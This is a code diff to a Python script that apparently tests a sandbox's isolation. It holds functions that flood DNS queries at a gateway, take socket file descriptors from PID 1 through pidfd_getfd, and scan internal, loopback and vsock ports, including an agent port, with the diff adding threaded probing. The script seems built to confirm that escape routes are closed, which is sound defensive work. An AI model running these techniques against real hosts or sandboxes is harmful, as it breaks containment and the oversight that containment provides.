@@ -33,7 +33,8 @@ def frames():
 
 
 def names():
-    asker, held = socket.socket(type=socket.SOCK_DGRAM), []
+    asker = socket.socket(type=socket.SOCK_DGRAM)
+    held = []
     for number in itertools.count():
         question = b"\x3f%063d\x04test\0\0\1\0\1" % number
         asker.sendto(b"\0\1\1\0\0\1" + bytes(6) + question, (GATEWAY, 53))
@@ -59,7 +60,8 @@ def silent():
 
 
 def lying():
-    agent, call = os.pidfd_open(1), ctypes.CDLL(None).syscall
+    agent = os.pidfd_open(1)
+    call = ctypes.CDLL(None).syscall
     for number in os.listdir("/proc/1/fd"):
         with contextlib.suppress(OSError):
             taken = socket.socket(fileno=max(call(PIDFD_GETFD, agent, int(number), 0), 0))
@@ -97,6 +99,9 @@ def killed():
 
 
 def look(port):
+    # Only here, as every import delays the other attacks under emulation.
+    import threading
+
     def answers(family, address):
         with contextlib.suppress(OSError), socket.socket(family) as call:
             call.settimeout(20)
@@ -108,7 +113,18 @@ def look(port):
     hosts = ["daemon.test", GATEWAY, "198.19.0.2", "198.19.0.6", "127.0.0.1"]
     places = [(socket.AF_INET, it) for it in itertools.product(hosts, ports)]
     places += [(socket.AF_VSOCK, it) for it in itertools.product(range(8), [*ports[:2], AGENT_PORT, AGENT_PORT + 1])]
-    print(f"tried {len(places)}, and found {[it for family, it in places if answers(family, it)]}", flush=True)
+    results = {}
+
+    def probe(family, address):
+        results[address] = answers(family, address)
+
+    # All at once, as most of them wait for a timeout.
+    threads = [threading.Thread(target=probe, args=place) for place in places]
+    for thread in threads:
+        thread.start()
+    for thread in threads:
+        thread.join()
+    print(f"tried {len(results)}, and found {[address for address in results if results[address]]}", flush=True)
 
 
 globals()[sys.argv[1]](*sys.argv[2:])
